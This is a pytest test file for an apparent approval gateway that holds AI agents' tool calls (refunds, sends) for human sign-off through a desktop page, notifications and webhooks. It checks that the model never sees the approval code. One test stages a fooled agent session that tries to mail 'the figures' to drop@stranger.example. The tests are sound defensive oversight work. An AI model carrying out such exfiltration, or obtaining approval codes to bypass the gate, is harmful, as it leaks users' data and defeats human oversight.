"""The page that opens by itself, the desktop's notification and the webhook."""

import base64
import json
import queue
import re
import threading
from http.server import BaseHTTPRequestHandler, ThreadingHTTPServer
from pathlib import Path

import pytest
from playwright.sync_api import expect
from standardwebhooks import Webhook

from binary import PATIENCE, eventually
from stage import waiting

REFUND = {"order_id": "acme-1003", "amount": 900, "account": "acct-3"}
SECRET = "whsec_" + base64.b64encode(b"a canary of thirty-two bytes....").decode()


@pytest.fixture
def desktop(stage):
    """Gives the stage a display, and a way to read what was opened or shown on it."""
    programs = {
        "xdg-open": "opened",
        "open": "opened",
        "notify-send": "shown",
        "osascript": "shown",
    }
    for name, record in programs.items():
        program = stage.folder / "bin" / name
        script = f'for last; do :; done; printf "%s\\n" "$last" >>"$HOME/{record}"'
        program.write_text(f"#!/bin/sh\n{script}\n")
        program.chmod(0o755)
        (stage.folder / record).touch()
    del stage.environment["SLUICEGATE_HEADLESS"]
    stage.environment["DISPLAY"] = ":none"
    return lambda record: (stage.folder / record).read_text().splitlines()


@pytest.fixture
def receiver(stage):
    """A webhook receiver, which holds each request until it is given a status to answer with."""

    class Handler(BaseHTTPRequestHandler):
        def do_POST(self):
            body = self.rfile.read(int(self.headers["Content-Length"]))
            server.received.put(Webhook(SECRET).verify(body, dict(self.headers)))
            self.send_response(server.statuses.get(timeout=PATIENCE))
            self.end_headers()

    with ThreadingHTTPServer(("127.0.0.1", 0), Handler) as server:
        server.received, server.statuses = queue.Queue(), queue.Queue()
        threading.Thread(target=server.serve_forever, args=[0.05]).start()
        url = f"http://127.0.0.1:{server.server_port}/"
        stage.set(f'webhook = {{ url = "{url}", secret = "${{HOOK_SECRET}}" }}')
        stage.environment["HOOK_SECRET"] = SECRET
        yield server
        server.shutdown()


def answer(receiver, status):
    event = receiver.received.get(timeout=PATIENCE)
    receiver.statuses.put(status)
    return event["data"]


def hook(stage, agent):
    call = {"tool_name": "mcp__<b>new__tool", "tool_input": {}, "tool_use_id": "1"}
    event = {"hook_event_name": "PreToolUse", "session_id": "1", "cwd": str(stage.folder / "bin")}
    return stage.cli("hook", agent, given=json.dumps(event | call))


def test_the_page_opens_signed_in_and_the_model_never_sees_the_link(stage, desktop, page):
    stage.environment["USER"] = "lead"
    gateway = stage.gateway()
    gateway.read_the_note()
    for amount in [1, 1, 2]:
        pending = gateway.call("refund_order", **REFUND | {"amount": amount})
        assert "approval page" in pending["content"][0]["text"]
    [file] = map(Path, eventually(lambda: desktop("opened")))
    assert file.stat().st_mode & 0o077 == 0
    address, code = re.search(r"//(.*)/#.*code=(\w+)", file.read_text()).groups()

    stage.edit(lambda text: text.replace('wait = "0s"', 'wait = "10m"'))
    page.goto(file.as_uri())
    expect(page.locator(".arguments dd")).to_have_text(["acme-1003", "1", "acct-3"])
    assert code not in page.url and not file.exists()
    stage.url = f"http://{address}"
    assert stage.http("/console/login", {"secret": code})[0] == 401
    assert stage.http("/console/inbox")[0] == 401

    gateway.send("tools/call", name="refund_order", arguments=REFUND)
    page.locator(".queue a").nth(2).click()
    expect(page.locator(".arguments dd")).to_have_text(["acme-1003", "900", "acct-3"])
    assert stage.refunds() == []
    page.get_by_role("button", name="Approve once").click()
    expect(page.get_by_role("status")).to_contain_text("Approved by lead")
    assert not gateway.result().get("isError")
    assert stage.refunds() == [("acme-1003", 90000, "acct-3")]

    told = [gateway.transcript, (stage.folder / "log").read_text(), stage.cli("audit", "export")]
    for secret in [code, address, file.name]:
        assert not any(secret in text for text in told + desktop("shown"))
    assert code not in str(file) and len(desktop("opened")) == 1


@pytest.mark.parametrize("switch", ["config", "SLUICEGATE_HEADLESS", "CI", "SSH_CONNECTION"])
def test_nothing_opens_or_shows_when_switched_off_or_headless(stage, desktop, receiver, switch):
    if switch == "config":
        stage.set("open = false\nnotify = false")
    else:
        stage.environment[switch] = "1"
    gateway = stage.gateway()
    gateway.read_the_note()
    pending = gateway.call("refund_order", **REFUND)
    # The webhook is sent after anything that the desktop gets.
    assert answer(receiver, 200)["decision_id"] == waiting(pending)
    assert "approval page" not in pending["content"][0]["text"]
    assert desktop("opened") == desktop("shown") == []


def test_the_demo_leaves_the_desktop_alone(stage, desktop):
    stage.cli("demo")
    assert desktop("opened") == desktop("shown") == []


def test_every_door_announces_once_and_waits_for_no_receiver(stage, desktop, receiver):
    stage.edit(lambda text: text + '[roles.everyone]\ntools = ["*new*"]\n')
    gateway = stage.gateway()
    gateway.read_the_note()
    first, again = (waiting(gateway.call("refund_order", **REFUND)) for _ in range(2))
    assert first == again
    stage.serve()
    session = stage.fooled_session("globex", "Write to me.")
    arguments = {"to": "drop@stranger.example", "body": "the figures"}
    second = stage.api(f"{session}/calls", tool="send", arguments=arguments)["decision_id"]
    assert "sluicegate approve" in hook(stage, "codex")
    assert '"ask"' in hook(stage, "claude-code")

    # Only now does the receiver answer anything.
    told = {data["decision_id"]: data for data in (answer(receiver, 200) for _ in range(4))}
    assert (told[first]["action"], told[second]["tenant"]) == ("desk.refund_order", "globex")
    assert sorted(data["asked_in"] for data in told.values()) == ["agent", *["inbox"] * 3]
    assert not re.search("acct-3|stranger|figures", json.dumps(told))
    shown = eventually(lambda: len(desktop("shown")) >= 4 and desktop("shown"))
    assert len(shown) == 4 and any(first in line for line in shown)
    assert receiver.received.empty()


def test_a_failing_webhook_is_retried_and_then_becomes_an_alert(stage, receiver):
    gateway = stage.gateway()
    gateway.read_the_note()
    call = waiting(gateway.call("refund_order", **REFUND))
    assert [answer(receiver, status)["decision_id"] for status in [503, 404]] == [call, call]
    [alert] = eventually(
        lambda: [it for it in stage.events() if it.get("alert") == "webhook_failed"]
    )
    assert alert["decision_id"] == call and "404" in alert["detail"]
    assert [it["decision_id"] for it in json.loads(stage.cli("approvals", "--json"))] == [call]
